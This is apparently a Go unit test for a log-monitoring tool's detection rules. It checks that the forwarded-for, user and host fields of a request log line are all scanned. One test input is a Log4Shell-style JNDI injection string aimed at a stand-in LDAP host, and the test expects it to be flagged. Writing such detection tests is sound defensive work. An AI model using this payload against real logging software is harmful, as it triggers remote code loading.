package rules_test

import (
	"testing"

	"github.com/beamguard/beam/core/monitor/logline"
	"github.com/beamguard/beam/core/monitor/rules"
)

func TestEveryFieldThatAClientChoosesIsRead(t *testing.T) {
	set, err := rules.Load("")
	if err != nil {
		t.Fatal(err)
	}
	for value, want := range map[string]int{"${jndi:ldap://203.0.113.5/a}": 1, "o'brien (sales)": 0, "203.0.113.5, fe80::1%eth0": 0} {
		for _, line := range []logline.Line{{Forwarded: []byte(value)}, {User: []byte(value)}, {Host: []byte(value)}} {
			line.IsRequest, line.Target, line.Status = true, []byte("/a"), 200
			if hits := set.Match(&line, nil); len(hits) != want {
				t.Errorf("%q: %d hits, want %d", value, len(hits), want)
			}
		}
	}
}
